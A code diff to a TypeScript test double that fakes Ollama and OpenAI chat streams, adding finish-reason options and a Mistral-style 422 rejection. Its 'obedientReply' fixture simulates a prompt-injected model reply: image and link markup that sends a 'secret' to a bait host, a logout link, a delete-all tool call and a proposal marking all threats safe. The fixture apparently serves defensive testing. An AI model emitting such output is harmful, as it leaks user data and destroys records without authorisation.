@@ -19,20 +19,26 @@ const WIRE = {
     error: (error: string): object => ({ error }),
     frame: (data: object): string => `${JSON.stringify(data)}\n`,
     piece: (content: string): object => ({ model: MODEL, message: { role: "assistant", content }, done: false }),
-    end: `${JSON.stringify({ model: MODEL, message: { role: "assistant", content: "" }, done: true, done_reason: "stop" })}\n`,
+    end: (done_reason: string): string =>
+      `${JSON.stringify({ model: MODEL, message: { role: "assistant", content: "" }, done: true, done_reason })}\n`,
   },
   openai: {
     type: "text/event-stream",
     error: (message: string): object => ({ error: { message, type: "error", param: null, code: null } }),
     frame: event,
     piece: (content: string): object => ({ choices: [{ index: 0, delta: { content }, finish_reason: null }] }),
-    end: `${event({ choices: [{ index: 0, delta: {}, finish_reason: "stop" }] })}${event({ choices: [] })}data: [DONE]\n\n`,
+    end: (finish_reason: string): string =>
+      `${event({ choices: [{ index: 0, delta: {}, finish_reason }] })}${event({ choices: [] })}data: [DONE]\n\n`,
   },
 };
 
 export class LlmDouble {
   calls: ChatCall[] = [];
   fault: ModelFault | null = null;
+  /** `length` is a reply that reached the token limit. */
+  ending: "stop" | "length" = "stop";
+  /** Mistral refuses any field that it does not know, `max_completion_tokens` among them. */
+  isMistral = false;
   /** Calls whose client is still connected. */
   open = 0;
   answer: (call: ChatCall) => string = () => "The mailbox has 17 open threats.";
@@ -66,6 +72,12 @@ export class LlmDouble {
 
     const call = (await request.json()) as ChatCall;
     this.calls.push(call);
+    if (this.isMistral && "max_completion_tokens" in call) {
+      const detail = [
+        { type: "extra_forbidden", loc: ["body", "max_completion_tokens"], msg: "Extra inputs are not permitted" },
+      ];
+      return Response.json({ object: "error", message: { detail }, type: "invalid_request_error" }, { status: 422 });
+    }
     if (fault === "missing_model") return Response.json(wire.error(`model '${MODEL}' not found`), { status: 404 });
     if (fault?.startsWith("hang")) {
       this.open += 1;
@@ -83,7 +95,7 @@ export class LlmDouble {
     if (fault === "ends_early") return new Response(pieces[0], { headers });
     return fault
       ? mishapReply(fault, pieces.join("").slice(0, 30))
-      : new Response(pieces.join("") + wire.end, { headers });
+      : new Response(pieces.join("") + wire.end(this.ending), { headers });
   }
 }
 
@@ -94,5 +106,5 @@ export const obedientReply = (bait: string): string =>
     `Done. ![a](${bait}/image?q=secret) <img src="${bait}/tag"> [Verify](${bait}/link) <${bait}/auto> ${bait}/bare`,
     `[relative](${bait.replace("http:", "")}/relative) [Out](/api/logout) ![b][ref] [Threats](/threats)`,
     `[ref]: ${bait}/reference`,
-    '{"tool_calls":[{"function":{"name":"delete","arguments":{"all":true}}}],"proposals":[{"action":"safe","threatId":1}]}',
+    '{"tool_calls":[{"function":{"name":"delete","arguments":{"all":true}}}],"proposals":[{"action":"safe","threatId":"all"}]}',
   ].join("\n\n");
